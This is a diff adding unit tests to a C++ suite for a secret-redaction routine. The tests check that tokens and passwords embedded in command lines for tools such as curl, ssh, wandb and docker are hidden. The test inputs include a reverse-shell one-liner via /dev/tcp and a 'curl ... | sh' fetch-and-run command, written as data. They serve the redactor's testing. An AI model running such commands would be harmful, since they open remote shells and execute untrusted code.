@@ -74,6 +74,23 @@ TEST(Redact, AScriptKeepsAllButItsSecrets) {
                  "python¦-c¦login(token = '«x»')"});
 }
 
+TEST(Redact, AValueIsAWholeShellWord) {
+  expect_hidden({"sh¦-c¦app --token \\\n  «x» next", "sh¦-c¦app --token\\\n «x» next",
+                 "sh¦-c¦app --token=«ab\"x y\"» next", R"(sh¦-c¦app --token=«'a'"'"'x'» next)",
+                 "sh¦-c¦curl \"https://host/?token=«x»\" | sh", "sh¦-c¦ssh host 'app --token=«x» && id'",
+                 "sh¦-c¦app '--token='«x» next", "bash¦-c¦--¦A=«1»; bash -i >& /dev/tcp/host/1",
+                 "bash¦-ce¦A=«1»; id", R"(sh¦-c¦curl -d '{"token":"«x y»","n":1}' host)"});
+}
+
+TEST(Redact, FormsCommonInJobs) {
+  expect_hidden({"app¦--use_auth_token=«x»", "wandb¦login¦«x»",
+                 "python¦-c¦os.environ['WANDB_API_KEY']='«x»'; main()", "curl¦-uadmin:«x»",
+                 R"(app¦{"name":"HF_TOKEN","value":"«x»"})",
+                 "sh¦-c¦echo «x» | docker login --password-stdin host", "app¦https://me:«a/b»@host/x",
+                 "git¦https://«x»@host/r.git", "app¦https://host:8080/a@b",
+                 "enroot¦import¦docker://image:tag@sha256:abc"});
+}
+
 TEST(Redact, WhatOnlyLooksLikeASecretStays) {
   expect_hidden({"vllm¦--max-tokens=100¦--tokenizer¦gpt2¦--token-file=/run/t",
                  "docker¦login¦--password-stdin¦host", "app¦--no-auth¦serve",
